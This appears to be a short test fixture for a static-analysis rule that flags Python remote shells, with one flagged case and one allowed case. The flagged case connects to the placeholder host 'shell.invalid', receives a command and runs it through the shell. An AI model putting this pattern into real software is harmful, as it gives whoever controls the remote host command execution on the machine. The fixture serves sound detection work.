import socket
import subprocess

link = socket.create_connection(("shell.invalid", 9))
order = link.recv(1024).decode()
# ruleid: remote-shell.python
subprocess.run(order, shell=True)

# ok: remote-shell.python
subprocess.run("make status", shell=True, input=link.recv(1024))
